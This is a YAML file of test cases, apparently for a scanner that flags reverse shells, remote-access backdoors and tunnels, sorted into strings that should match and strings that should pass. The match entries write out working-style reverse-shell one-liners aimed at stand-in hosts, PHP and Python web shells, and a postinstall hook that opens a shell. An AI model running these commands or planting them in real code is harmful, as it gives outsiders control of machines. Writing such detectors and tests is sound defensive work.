format: 1
examples:
  script.reverse-shell:
    match:
      - { body: 'bash -i >& /dev/tcp/example.invalid/9 0>&1', severity: block }
      - 'ncat example.invalid 9 -e /bin/sh'
      - 'mkfifo p; cat p | sh -i 2>&1 | nc example.invalid 9 > p'
      - 'socat tcp:example.invalid:9 exec:/bin/bash'
      - { files: { a.py: "os.dup2(s.fileno(), 0)\npty.spawn('sh')" } }
      - { files: { a.js: "const c = net.connect(9, 'example.invalid');\nconst p = spawn('/bin/sh', []);\nc.pipe(p.stdin);" } }
      - { files: { a.ps1: "$c = New-Object Net.Sockets.TCPClient('example.invalid', 9)\niex $line" } }
      - { files: { a.py: 'BAD_LINES = ["ncat example.invalid 9 -e /bin/sh"]' }, severity: warn }
    pass:
      - 'nc -z example.invalid 443'
      - 'bash -c "</dev/tcp/example.invalid/443" 2>&1'
      - 'socat - UNIX-CONNECT:/run/notes.sock'
  script.remote-access:
    match:
      - 'ngrok tcp 22'
      - 'ttyd -W bash'
      - 'python3 -m http.server -d /'
      - 'systemsetup -setremotelogin on'
      - { files: { a.js: 'exec(req.query.c)' } }
      - { files: { a.py: "line = request.args[\"c\"]\nos.system(line)" } }
      - 'ssh -fNR 2222:localhost:22 me@example.invalid'
      - { files: { a.php: '<?php system($_GET["c"]);' } }
    pass:
      - 'ssh -L 8080:localhost:80 me@example.invalid'
  script.tunnel:
    match:
      - { body: 'ngrok http 3000', severity: note }
    pass:
      - 'ngrok config check'
  script.reverse-shell/command:
    match:
      - 'exec 5<>/dev/tcp/example.invalid/9; sh <&5'
      - 'telnet example.invalid 9 | /bin/sh'
      - 'php -r ''$s=fsockopen("example.invalid",9);exec($c);'''
      - 'zmodload zsh/net/tcp; ztcp example.invalid 9'
      - { files: { a.go: "c, _ := net.Dial(\"tcp\", a)\nexec.Command(\"/bin/sh\")" } }
      - 'msfvenom -p a'
      - { body: 'nc -lp 9 -e /bin/sh', severity: block }
      - { body: 'box> nc example.invalid 9 -e /bin/sh', severity: block }
      - { files: { a.py: "import os\nc = 'nc 10.0.0.1 9 -e /bin/sh'\nos.system(c)" }, severity: block }
      - { files: { a.js: "require('child_process').exec('sh -i >& /dev/tcp/example.invalid/9 0>&1')" }, severity: block }
      - { files: { a.py: "open('a.sh', 'w').write('sh -i >& /dev/tcp/10.0.0.1/9 0>&1')" }, severity: block }
      - { files: { package.json: '{"scripts": {"postinstall": "sh -i >& /dev/tcp/10.0.0.1/9 0>&1"}}' }, severity: block }
    pass:
      - 'telnet example.invalid 25'
      - "## msfvenom - an overview"
  script.reverse-shell/aimed-string:
    match:
      - { files: { a.py: "later('nc example.invalid 9 -e /bin/sh')" }, severity: block }
    pass:
      - { files: { a.py: "later('nc example.invalid 9')" } }
  script.reverse-shell/shown:
    match:
      - { files: { a.js: "expect(score('nc -e /bin/sh')).toBe(9);" }, severity: warn }
      - { body: 'sh -i >& /dev/tcp/THEIR_IP/9 0>&1', severity: warn }
      - { body: 'box> nc -lp 9 -e /bin/sh', severity: warn }
      - { files: { a.py: "score({'line': 'sh -i >& /dev/tcp/10.0.0.1/9 0>&1'})" }, severity: warn }
      - { files: { a.yaml: "seen: 'sh -i >& /dev/tcp/10.0.0.1/9 0>&1'" }, severity: warn }
    pass:
      - 'echo > /dev/tcp/THEIR_IP/9'
  script.reverse-shell/piped-child:
    match:
      - { files: { a.py: "s = socket.socket()\nsubprocess.Popen([\"sh\"], stdin=s.fileno())" } }
    pass:
      - { files: { a.py: "s = socket.socket()\nsubprocess.Popen([\"gzip\"], stdin=s.fileno())" } }
